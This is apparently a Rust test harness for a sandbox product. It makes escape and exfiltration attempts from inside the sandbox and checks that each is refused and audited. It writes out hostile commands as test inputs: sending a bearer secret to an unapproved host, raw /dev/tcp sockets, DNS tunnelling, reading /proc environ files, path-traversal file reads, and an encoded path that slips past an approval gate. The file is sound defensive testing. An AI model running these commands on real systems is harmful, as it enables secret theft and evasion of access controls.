//! What the sandbox tries. The mocks, not the sandbox, are the witnesses of what got out.

use std::time::Duration;

use anyhow::Result;
use berth_sdk::{ApprovalScope, AuditFilter, AuditRow, Command, Sandbox};
use tokio::time::{sleep, timeout};

use super::mocks::{API, Mocks, OTHER, RAW_PORT, RESOLVED, UNLISTED};
use super::scratch::Scratch;
use super::{Finding, SECRET};

/// For a row to reach the trail.
const ROW_WAIT: Duration = Duration::from_secs(30);
const POLL_INTERVAL: Duration = Duration::from_millis(100);
/// An attacker would not check certificates either.
const CURL: &str = "curl --silent --insecure --path-as-is --max-time 60";

pub struct Trial<'a> {
    pub scratch: &'a Scratch,
    pub mocks: &'a Mocks,
    pub sandbox: Sandbox,
    pub secret: String,
}

/// What came of an attempt, and the audit row that it must have left.
struct Outcome {
    /// What happened, good or bad.
    result: Result<&'static str, &'static str>,
    kind: &'static str,
    /// Each is in the row's outcome or detail.
    marks: Vec<String>,
}

impl Outcome {
    fn new(result: Result<&'static str, &'static str>, kind: &'static str, marks: &[&str]) -> Self {
        // What got through has a row too, but not one of refusal.
        let marks = marks
            .iter()
            .filter(|&&mark| result.is_ok() || mark != "denied");
        let marks = marks.map(|&mark| mark.to_owned()).collect();
        Self {
            result,
            kind,
            marks,
        }
    }
}

fn unless(
    breach: bool,
    bad: &'static str,
    good: &'static str,
) -> Result<&'static str, &'static str> {
    if breach { Err(bad) } else { Ok(good) }
}

impl Trial<'_> {
    pub async fn attempt_all(&self) -> Result<Vec<Finding>> {
        Ok(vec![
            self.judge("Reach an allowed host", self.allowed_host())
                .await?,
            self.judge("Reach an unlisted host", self.unlisted_host())
                .await?,
            self.judge(
                "Reach it at an allowed host's address",
                self.borrowed_address(),
            )
            .await?,
            self.judge("Open a raw socket", self.raw_socket()).await?,
            self.judge("Tunnel data through DNS", self.dns_tunnel())
                .await?,
            self.judge("Read a file planted on the host", self.host_file())
                .await?,
            self.judge("Read a secret", self.read_secret()).await?,
            self.judge("Send a secret to another host", self.divert_secret())
                .await?,
            self.judge("Pass an approval gate", self.approval_gate())
                .await?,
        ])
    }

    async fn judge(
        &self,
        attempt: &'static str,
        run: impl Future<Output = Result<Outcome>>,
    ) -> Result<Finding> {
        let last = self.scratch.admin.audit(&AuditFilter::default(), 1).await?;
        let outcome = run.await?;
        let row = timeout(
            ROW_WAIT,
            self.row(&outcome, last.first().map_or(0, |row| row.seq)),
        );
        let audit = row.await.ok().transpose()?;
        let (Ok(result) | Err(result)) = outcome.result;
        let passed = outcome.result.is_ok() && audit.is_some();
        Ok(Finding {
            attempt,
            passed,
            result: result.to_owned(),
            audit,
        })
    }

    async fn row(&self, outcome: &Outcome, mut seen: i64) -> Result<AuditRow> {
        let filter = AuditFilter {
            kind: Some(outcome.kind.to_owned()),
            ..AuditFilter::default()
        };
        loop {
            for row in self.scratch.admin.audit_after(&filter, seen).await? {
                let text = format!("{} {}", row.outcome, row.detail);
                if outcome.marks.iter().all(|mark| text.contains(mark)) {
                    return Ok(row);
                }
                seen = row.seq;
            }
        }
    }

    async fn run(&self, script: String) -> Result<String> {
        Ok(self.sandbox.exec(Command::shell(script)).await?.stdout)
    }

    /// Without this, a dead network would pass every other attempt.
    async fn allowed_host(&self) -> Result<Outcome> {
        self.run(format!("{CURL} https://{API}/control")).await?;
        let lost = !self.mocks.received(&["/control"]);
        let result = unless(
            lost,
            "it did not arrive, so the rest proves little",
            "it arrived, as it should",
        );
        Ok(Outcome::new(
            result,
            "egress.request",
            &["allowed", "/control"],
        ))
    }

    async fn unlisted_host(&self) -> Result<Outcome> {
        self.run(format!("{CURL} https://{UNLISTED}/by-name"))
            .await?;
        let arrived = self.mocks.received(&["/by-name"]);
        let result = unless(
            arrived,
            "it arrived: the policy's default lets any host be reached",
            "refused",
        );
        // TLS that is let through unopened leaves a row for the connection, not for the request.
        let marks = ["denied", UNLISTED, r#""port":443"#];
        Ok(Outcome::new(result, "egress", &marks))
    }

    async fn borrowed_address(&self) -> Result<Outcome> {
        let detour = format!("--connect-to {UNLISTED}:443:{API}:443");
        self.run(format!("{CURL} {detour} https://{UNLISTED}/by-address"))
            .await?;
        let result = unless(
            self.mocks.received(&["/by-address"]),
            "it arrived",
            "refused",
        );
        Ok(Outcome::new(result, "egress", &["denied", "/by-address"]))
    }

    async fn raw_socket(&self) -> Result<Outcome> {
        let socket = format!("/dev/tcp/{UNLISTED}/{RAW_PORT}");
        self.run(format!(
            "exec 3<>{socket} && printf 'raw bytes\\n\\n' >&3 && timeout 20 cat <&3"
        ))
        .await?;
        let result = unless(
            self.mocks.received(&["raw bytes"]),
            "its bytes arrived",
            "refused",
        );
        Ok(Outcome::new(
            result,
            "egress.connect",
            &["denied", &RAW_PORT.to_string()],
        ))
    }

    async fn dns_tunnel(&self) -> Result<Outcome> {
        self.run(format!(
            "getent ahostsv4 {RESOLVED}.; getent ahostsv4 smuggled.tunnel.berth.test."
        ))
        .await?;
        let result = match (
            self.mocks.received(&["smuggled"]),
            self.mocks.received(&["resolved"]),
        ) {
            (true, _) => Err("the name reached the resolver"),
            (false, false) => Err("not even an allowed name reached the resolver"),
            (false, true) => Ok("only the allowed name reached the resolver"),
        };
        Ok(Outcome::new(result, "egress.dns", &["denied", "smuggled"]))
    }

    async fn host_file(&self) -> Result<Outcome> {
        let (path, canary) = (
            self.scratch.dir.join("planted"),
            hex::encode(rand::random::<[u8; 16]>()),
        );
        std::fs::write(&path, &canary)?;
        let path = path.to_string_lossy();
        let mut seen = String::new();
        for way in [
            path.to_string(),
            format!("/proc/1/root{path}"),
            format!("/../..{path}"),
        ] {
            seen += &self
                .sandbox
                .exec(Command::new("cat").arg(&way))
                .await?
                .stdout;
            seen += &String::from_utf8_lossy(&self.sandbox.read(&way).await.unwrap_or_default());
        }
        let result = unless(
            seen.contains(&canary),
            "the sandbox read it",
            "it does not exist there",
        );
        Ok(Outcome::new(result, "file.read", &["planted"]))
    }

    async fn read_secret(&self) -> Result<Outcome> {
        let echo = format!("{CURL} -H \"Authorization: Bearer ${SECRET}\" https://{API}/echo");
        let seen = self
            .run(format!("{echo}; env; cat /proc/*/environ /proc/*/cmdline"))
            .await?;
        let result = match (
            seen.contains(&self.secret),
            self.mocks.received(&["/echo", &self.secret]),
        ) {
            (true, _) => Err("the sandbox saw the value"),
            (false, false) => Err("its host did not get the value"),
            (false, true) => {
                Ok("its host got the value, and the sandbox saw it nowhere, not even echoed")
            }
        };
        Ok(Outcome::new(result, "secret.use", &["allowed", API]))
    }

    async fn divert_secret(&self) -> Result<Outcome> {
        self.run(format!(
            "{CURL} -H \"Authorization: Bearer ${SECRET}\" https://{OTHER}/diverted"
        ))
        .await?;
        let arrived = self.mocks.received(&["/diverted", &self.secret]);
        let result = unless(arrived, "that host got the value", "the value was withheld");
        Ok(Outcome::new(result, "secret.use", &["denied", OTHER]))
    }

    async fn approval_gate(&self) -> Result<Outcome> {
        let (admin, program) = (&self.scratch.admin, &self.scratch.program);
        let post = format!(
            "for path in deploy/now x/..//%64eploy/now; do {CURL} -d go https://{API}/$path; done"
        );
        let refuse_all = async {
            loop {
                for held in admin.approvals().await? {
                    if program
                        .approve(&held.id, ApprovalScope::Once)
                        .await
                        .is_err()
                    {
                        admin.deny(&held.id).await?;
                    }
                }
                sleep(POLL_INTERVAL).await;
            }
        };
        tokio::select! {
            posted = self.run(post) => posted,
            failed = refuse_all => failed,
        }?;
        let arrived = self.mocks.received(&["eploy/now"]);
        let result = unless(
            arrived,
            "the request arrived",
            "it was held, a key could not approve it, and it never arrived",
        );
        Ok(Outcome::new(
            result,
            "approval.decide",
            &["denied", "/deploy/now"],
        ))
    }
}
